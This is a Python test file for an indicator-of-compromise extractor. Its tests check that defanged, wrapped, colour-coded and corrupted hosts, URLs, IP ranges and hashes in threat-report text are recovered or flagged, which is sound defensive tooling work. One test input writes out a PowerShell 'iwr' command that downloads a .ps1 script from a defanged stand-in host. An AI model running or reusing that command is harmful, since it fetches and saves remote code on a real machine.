"""Indicator values in model-written text that is defanged, wrapped, colored or corrupt."""

import hashlib

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from threatweave.models.text.indicators import find_corrupt_indicators, find_pattern_matches
from threatweave.models.text.words import WORD_PATTERN

MD5, OTHER_MD5 = (hashlib.md5(data).hexdigest() for data in (b"loader", b"dropper"))
SHA256 = hashlib.sha256(b"loader").hexdigest()
INVISIBLE_TEXTS = ["\u00ad", "\u200b", "\u200d", "\u202c", "\u2060", "\ufeff", "\x1b[0m"]


def find_values(text):
    return [match.value for match in find_pattern_matches(text)]


# By test id: (text, the expected values)
CASES = {
    "dotted-local-part": (
        "From pay[.]roll[@]box[.]example and it[.]team[at]mx[.]example.",
        ["pay.roll@box.example", "it.team@mx.example"],
    ),
    "non-breaking-hyphen": ("It polls sync\u2011api[.]example.", ["sync-api.example"]),
    "accented-host": ("Visit café-pay[.]example.", ["café-pay.example".encode("idna").decode()]),
    "homograph": ("Visit p\u0430y[.]example.", ["p\u0430y.example".encode("idna").decode()]),
    "underscore": ("Sent to node_7.edge[.]example.", ["node_7.edge.example"]),
    "ligature": ("Sent to pro\ufb01t[.]example.", ["profit.example"]),
    "unspaced-script": ("连接到edge[.]example的服务器", ["edge.example"]),
    "zero-width": (
        f"{SHA256[:32]}\u200b{SHA256[32:]} hxxp://ed\u200bge[.]example/q\u200b now",
        [SHA256, "http://edge.example/q"],
    ),
    "comma-separated": (
        f"hxxp://p[.]example/1,hxxp://q[.]example/2?a=1,2,{MD5},192.0.2[.]8",
        ["http://p.example/1", "http://q.example/2?a=1,2", MD5, "192.0.2.8"],
    ),
    "url-in-code": (
        "iwr('hxxp://p[.]example/m.ps1','D:\\m.ps1');quit",
        ["http://p.example/m.ps1"],
    ),
    "url-in-dashes": ("A stager—hxxps://p[.]example/s—loads it.", ["https://p.example/s"]),
    "url-parentheses": ("(see http://p.example/a_(b))", ["http://p.example/a_(b)"]),
    "ranges": (
        "Deny 192.0.2[.]128/26, 2001:db8:ff::/48, 198.51.100.0-255 and 192.0.2.9/32.",
        ["192.0.2.128/26", "2001:db8:ff::/48", "198.51.100.0/24", "192.0.2.9"],
    ),
    "interface-is-not-widened": ("inet 192.0.2.9/8", ["192.0.2.9"]),
    "two-addresses": ("192.0.2.9/192.0.2.10", ["192.0.2.9", "192.0.2.10"]),
    "paths": (
        "192.0.2[.]8:444/in.php, 192.0.2[.]8/2.bin, p[.]example/?k=1, rmi://192.0.2[.]8:1099/o.",
        ["192.0.2.8:444/in.php", "192.0.2.8/2.bin", "p.example/?k=1", "rmi://192.0.2.8:1099/o"],
    ),
    "backslash-defanging": (
        r"a.edge\.example, 192.0.2\.8, hxxps://dl\.example/k.dll",
        ["a.edge.example", "192.0.2.8", "https://dl.example/k.dll"],
    ),
    "spaced-defanging": (
        "Try spare [.] example, 192.0.2 [.] 8 or ops [at] mx [dot] example.",
        ["spare.example", "192.0.2.8", "ops@mx.example"],
    ),
    "other-defanging": (
        "ops[@]mx[.example], *[.]any[.]example, h[tt]p[s][:]//my[-]cdn[.]example[/]a",
        ["ops@mx.example", "any.example", "https://my-cdn.example/a"],
    ),
    "prose-about-defanging": ("Dots are written [.] to prevent clicks.", []),
    "upper-case": (
        "ASP.NET code resolves SYNC-NODE.EXAMPLE.NET and Edge.Example.Com with System.Net.",
        ["sync-node.example.net", "edge.example.com"],
    ),
    "versions": ("It claims Edg/118.0.0.0 and attacks Confluence 7.4.1.2 servers.", []),
    "netstat": ("udp4 0 0 192.0.2.8.5353 198.51.100.3.53", ["192.0.2.8", "198.51.100.3"]),
    "color-codes": (
        "\x1b[1;33medge[.]example\x1b[0m \x1b[33m192.0.2[.]8\x1b[0m",
        ["edge.example", "192.0.2.8"],
    ),
    "second-level-suffix": ("Mail hr@example[.]co[.]za.", ["hr@example.co.za"]),
    "wrapped-cve": ("It exploits CVE-\n2019-0708 too.", ["CVE-2019-0708"]),
    "code-host-path": ("See github[.]com/nobody/kit.", ["github.com/nobody/kit"]),
    "dotted-directory": (r"Keys are in C:\Users\kim\.net and C:\Tools\more.com", []),
    "hash-as-file-name": (f"It saves {MD5}.exe.", [MD5]),
    "md5-list": (f"MD5:\n{MD5}\n{OTHER_MD5}", [MD5, OTHER_MD5]),
    "md5-then-date": (f"{MD5}\n20240131", [MD5]),
    "sha256-halves": (f"SHA-256:\n{SHA256[:32]}\n{SHA256[32:]}", [SHA256]),
}


@pytest.mark.parametrize(("text", "expected_values"), CASES.values(), ids=CASES)
def test_values(text, expected_values):
    assert find_values(text) == expected_values
    assert list(find_corrupt_indicators(text)) == []


def test_mention_includes_port():
    text = "Beacons go to edge[.]example:8443, 192.0.2[.]8:53 and ldap://192.0.2[.]8:389/o."
    matches = find_pattern_matches(text)
    assert [(text[match.start : match.end], match.value, match.port) for match in matches] == [
        ("edge[.]example:8443", "edge.example", 8443),
        ("192.0.2[.]8:53", "192.0.2.8", 53),
        ("ldap://192.0.2[.]8:389/o", "ldap://192.0.2.8:389/o", 389),
    ]


@pytest.mark.parametrize(
    "word",
    [
        "no%fy[.]com",
        "of\ufffdce-sync[.]example",
        "\ufffdles[.]example",
        "hxxp://edge[.]example/pro\ufffdle",
        "sync–api[.]example",
        f"{SHA256[:32]}\n{SHA256[32:]}",
    ],
)
def test_corrupt_word_is_reported_instead_of_matched(word):
    text = f"It uses {word} daily."
    assert find_values(text) == []
    assert len(list(find_corrupt_indicators(text))) == 1


def test_color_code_is_not_part_of_the_next_word():
    assert "FIN7" in WORD_PATTERN.findall("\x1b[1;32mFIN7\x1b[0m")


LABELS = st.from_regex(r"[a-z][a-z0-9]{2,8}(-[a-z0-9]{1,5})?", fullmatch=True)
HOSTS = st.builds("{}.{}.{}".format, LABELS, LABELS, st.sampled_from(["com", "ru", "co.za"]))
ADDRESSES = st.ip_addresses(v=4).map(str)
NETWORK_VALUES = st.one_of(
    HOSTS,
    ADDRESSES,
    st.builds("{}.{}@{}".format, LABELS, LABELS, HOSTS),
    st.builds("https://{}/{}.php?id=1".format, HOSTS | ADDRESSES, LABELS),
)
DIGESTS = st.builds(
    lambda algorithm, data: hashlib.new(algorithm, data).hexdigest(),
    st.sampled_from(["md5", "sha1", "sha256", "sha512"]),
    st.binary(),
)
SPELLINGS = {
    ".": [".", "[.]", "(.)", "{.}", "[dot]", "(DOT)", " [.] ", "\\.", "[.]\n", "\r\n[.]"],
    "@": ["@", "[@]", "[at]", " (at) "],
    ":": [":", "[:]"],
    "-": ["-", "\u2011", "[-]"],
}


@settings(max_examples=200)
@given(NETWORK_VALUES | DIGESTS, st.data())
def test_defanging_and_invisible_characters_preserve_value_and_span(value, data):
    scheme = data.draw(st.sampled_from(["https:", "hxxps:", "hXXps:"]))
    mention = "".join(
        data.draw(st.sampled_from(SPELLINGS[character])) if character in SPELLINGS else character
        for character in value.replace("https:", scheme)
    )
    offsets = data.draw(st.sets(st.integers(1, len(mention) - 1), max_size=3))
    for offset in sorted(offsets, reverse=True):
        mention = mention[:offset] + data.draw(st.sampled_from(INVISIBLE_TEXTS)) + mention[offset:]
    text = f"😀 It then saw {mention}, as before."
    (match,) = find_pattern_matches(text)
    assert (match.value, text[match.start : match.end]) == (value, mention)


@settings(max_examples=200)
@given(st.binary(), st.integers(17, 63), st.sampled_from(["\n", "\r\n", "-\n", "\n   "]), st.data())
def test_wrapped_sha256_is_rejoined_or_reported(content, width, line_break, data):
    digest = hashlib.sha256(content).hexdigest()
    lines = [digest[start : start + width] for start in range(0, len(digest), width)]
    label = data.draw(st.sampled_from(["", "SHA256: ", "MD5 | SHA-256\n"]))
    text = f"Sample:\n{label}{line_break.join(lines)}\nIt runs at logon."
    corrupt_count = len(list(find_corrupt_indicators(text)))
    assert (find_values(text), corrupt_count) in [([digest], 0), ([], 1)]
    assert corrupt_count == 0 or (width == 32 and label != "SHA256: ")


@given(HOSTS)
def test_host_wrapped_at_a_hyphen_is_rejoined(host):
    assert find_values(f"It polls my-\n{host} hourly.") == [f"my-{host}"]
